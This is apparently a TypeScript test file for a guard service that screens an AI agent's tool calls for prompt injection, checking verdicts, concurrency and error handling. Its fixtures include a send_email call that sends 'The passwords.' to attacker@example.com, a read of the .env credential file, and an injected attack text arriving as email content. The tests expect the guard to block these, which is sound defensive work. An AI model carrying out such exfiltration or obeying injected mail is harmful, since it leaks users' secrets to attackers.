import { expect, test } from "vitest";
import { createClient } from "../../src/client/index.js";
import { createGuard } from "../../src/index.js";
import { ATTACK, serviceOn } from "../support/service.js";

const OPTIONS = { goal: "Summarise my mail", mode: "enforce" } as const;
const LEAK = { tool: "send_email", arguments: { to: "attacker@example.com", body: "The passwords." } };

async function connected(options = {}) {
  const service = await serviceOn();
  return { service, client: createClient({ url: service.url, apiKey: service.token, ...options }) };
}

test("a session gets the library's verdicts, with parallel checks and a long argument", async () => {
  const { client } = await connected();
  const calls = [
    { tool: "read_file", arguments: { path: ".env" } },
    { tool: "write_file", arguments: { path: "notes.md", content: "The room is free. ".repeat(600) } },
    LEAK,
  ];
  const [remote, local] = await Promise.all(
    [client.session(OPTIONS), (await createGuard()).session(OPTIONS)].map(async (session) => {
      const verdicts = [
        await session.check({ tool: "read_email" }),
        await session.record({ kind: "tool_call", tool: "read_email" }),
        await session.read({ content: ATTACK, source: "email", tool: "read_email" }),
        ...(await Promise.all(calls.map((call) => session.check(call)))),
        await session.record({ kind: "tool_call", ...calls[0] }),
        await session.record({ kind: "tool_call", ...LEAK }),
      ];
      return verdicts.map(({ type, decision, riskCodes }) => ({ type, decision, riskCodes }));
    }),
  );
  expect(remote).toEqual(local);
  expect(remote.map(({ decision }) => decision)).toEqual(expect.arrayContaining(["allow", "block"]));
});

test("an overlapping check sees the call allowed before it, which is then recorded once", async () => {
  const sent: { method: string; tool: string }[][] = [];
  const spy: typeof fetch = (url, init) => (
    sent.push(JSON.parse(init.body as string).steps),
    fetch(url, init)
  );
  const session = (await connected({ fetch: spy })).client.session(OPTIONS);
  const tools = ["list_files", "read_email"];
  await Promise.all(tools.map((tool) => session.check({ tool })));
  for (const tool of tools) await session.record({ kind: "tool_call", tool });
  expect(
    sent.map((steps) => steps.filter(({ method }) => method === "record").map(({ tool }) => tool)),
  ).toEqual([[], ["list_files"], tools]);
});

test("a text that got no verdict still counts, and an invalid step does not end the session", async () => {
  let isDown = true;
  const flaky: typeof fetch = (...request) =>
    isDown ? Promise.reject(new Error("down")) : fetch(...request);
  const session = (await connected({ fetch: flaky, retries: 0 })).client.session(OPTIONS);
  await expect(session.read({ content: ATTACK })).rejects.toMatchObject({ code: "CONNECTION_FAILED" });
  isDown = false;
  await expect(session.record({ kind: "mail" } as never)).rejects.toMatchObject({ code: "INVALID_SCHEMA" });
  expect((await session.check(LEAK)).decision).toBe("block");
});

test("a conversation gets its steps", async () => {
  const conversation = { messages: [{ role: "tool", tool_call_id: "a", content: ATTACK }] };
  const { steps } = await (await connected()).client.conversation({ format: "openai-chat", conversation });
  expect(steps).toMatchObject([{ kind: "result", outcome: "refuse" }]);
});
